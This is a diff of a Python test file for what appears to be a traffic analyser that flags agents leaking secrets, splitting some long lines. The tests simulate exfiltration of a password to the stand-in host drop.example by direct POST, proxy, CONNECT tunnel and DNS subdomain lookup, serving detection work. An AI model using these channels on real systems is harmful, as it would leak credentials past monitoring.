@@ -145,7 +145,8 @@ def test_an_http2_reply_is_remembered_without_its_head(analyse):
 def test_each_line_of_content_encoding_counts(codings, analyse):
     body = SECRET
     for coding in codings:
-        body = {"gzip": gzip.compress, "br": brotli.compress, "zstd": zstandard.compress, "identity": bytes}[coding](body)
+        coders = {"gzip": gzip.compress, "br": brotli.compress, "zstd": zstandard.compress, "identity": bytes}
+        body = coders[coding](body)
     lines = "".join(f"Content-Encoding: {coding}\r\n" for coding in codings)
     answer = f"HTTP/1.1 200 OK\r\n{lines}Content-Length: {len(body)}\r\n\r\n".encode() + body
     assert is_proved(analyse(Net().talk(INSIDE, 8080, request("GET", "/", INSIDE), answer).post(SECRET)))
@@ -159,7 +160,8 @@ def test_a_send_waits_for_a_read_that_lost_a_packet(way, analyse):
     elif way == "proxy":
         net.talk(PROXY, 3128, request("POST", "http://drop.example/", "drop.example", {}, PASSWORD))
     elif way == "tunnel":
-        tcp = net.connect(PROXY, 3128).send(b"CONNECT drop.example:80 HTTP/1.1\r\n\r\n").reply(b"HTTP/1.1 200 OK\r\n\r\n")
+        tcp = net.connect(PROXY, 3128).send(b"CONNECT drop.example:80 HTTP/1.1\r\n\r\n")
+        tcp.reply(b"HTTP/1.1 200 OK\r\n\r\n")
         tcp.send(request("POST", "/", "drop.example", {}, PASSWORD))
     else:
         net.lookup(PASSWORD.hex() + ".drop.example")
@@ -219,7 +221,8 @@ def test_the_agent_that_holds_most_loses_first(limit, analyse):
 def test_costly_traffic_hides_no_other_agents_leak(pattern, analyse):
     net = pattern(Net().read(agent=OTHER), 20_000).post(base64.b64encode(gzip.compress(SECRET)), agent=OTHER)
     result = analyse(net, config="limits: {work_credit: 10000000}")
-    assert [f["rule"]["id"] for f in result.findings if f["source"]["ip"] == OTHER] == ["internal-access", "exfil-chain"]
+    raised = [f["rule"]["id"] for f in result.findings if f["source"]["ip"] == OTHER]
+    assert raised == ["internal-access", "exfil-chain"]
 
 
 def test_running_out_is_a_finding_and_the_next_request_is_read(analyse):
